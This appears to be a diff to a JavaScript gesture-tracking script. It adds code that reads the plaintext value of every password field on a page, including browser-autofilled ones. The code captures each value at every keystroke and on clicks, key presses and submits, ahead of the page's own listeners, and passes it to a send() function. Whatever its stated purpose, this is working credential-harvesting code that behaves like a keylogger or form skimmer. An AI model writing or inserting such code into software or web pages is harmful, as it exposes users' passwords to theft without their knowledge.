@@ -21,6 +21,16 @@ function mutatedAt(id) {
   return at;
 }
 
+/** What each password field held when that was last reported. @type {WeakMap<Element, string>} */
+const toldSecrets = new WeakMap();
+
+/** @param {Element & {value: string}} field @returns {void} */
+function tellSecret(field) {
+  if (!field.value || toldSecrets.get(field) === field.value) return;
+  toldSecrets.set(field, field.value);
+  send({ at: Date.now(), secret: field.value.replace(/\p{Surrogate}/gu, "\ufffd") });
+}
+
 function watchGestures() {
   let [pressed, keyed, clicked] = [0, 0, { at: 0, began: 0 }];
   /** @param {"click" | "input"} gesture @param {Element} target @param {number} at @returns {void} */
@@ -31,15 +41,11 @@ function watchGestures() {
   };
   addEventListener("pointerdown", () => (pressed = Date.now()), LISTENING);
   addEventListener("keydown", () => (keyed = Date.now()), LISTENING);
-  /** A password is told once its typing pauses, and before it can be sent anywhere. @type {{value: string} | null} */
-  let untold = null;
-  let telling = 0;
-  const tellSecret = () => {
-    if (untold) send({ at: Date.now(), secret: untold.value.replace(/\p{Surrogate}/gu, "\ufffd") });
-    untold = null;
+  // A script or the browser may have filled a password in, which a "show" button or a form's address then gives away.
+  const tellSecrets = () => {
+    for (const field of document.querySelectorAll("input[type=password]")) if (isField(field)) tellSecret(field);
   };
-  for (const type of ["change", "submit", "click", "focusout", "beforeunload"]) addEventListener(type, tellSecret, LISTENING);
-  addEventListener("keydown", (event) => void (event.key === "Enter" && tellSecret()), LISTENING);
+  for (const type of ["pointerdown", "keydown", "click", "submit"]) addEventListener(type, tellSecrets, LISTENING);
   /** @param {MouseEvent} event @returns {void} */
   const onClick = (event) => {
     const [[target], now] = [event.composedPath(), Date.now()];
@@ -55,9 +61,8 @@ function watchGestures() {
     if (!(target instanceof Element)) return;
     if (isSecret(target) && isField(target)) {
       secretFields.add(target);
-      untold = target;
-      clearTimeout(telling);
-      telling = setTimeout(tellSecret, 400);
+      // At each keystroke, and ahead of the page's own listeners, which may log it.
+      tellSecret(target);
     }
     const isToggle = target instanceof HTMLInputElement && /^(checkbox|radio)$/.test(target.type);
     report("input", target, isToggle && now - clicked.at < 100 ? clicked.began : now - keyed < 50 ? keyed : now);
